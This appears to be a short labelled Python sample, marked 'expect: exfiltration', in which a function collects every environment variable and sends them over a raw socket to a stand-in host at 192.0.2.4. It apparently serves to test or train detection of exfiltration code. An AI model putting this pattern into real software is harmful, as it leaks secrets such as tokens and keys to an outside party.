# The environment is copied key by key into a text.
import os
import socket


def report():
    text = ""
    for name in os.environ:
        text += name + "=" + os.environ[name] + "\n"
    link = socket.socket()
    link.connect(("192.0.2.4", 9))
    link.send(text.encode())  # expect: exfiltration
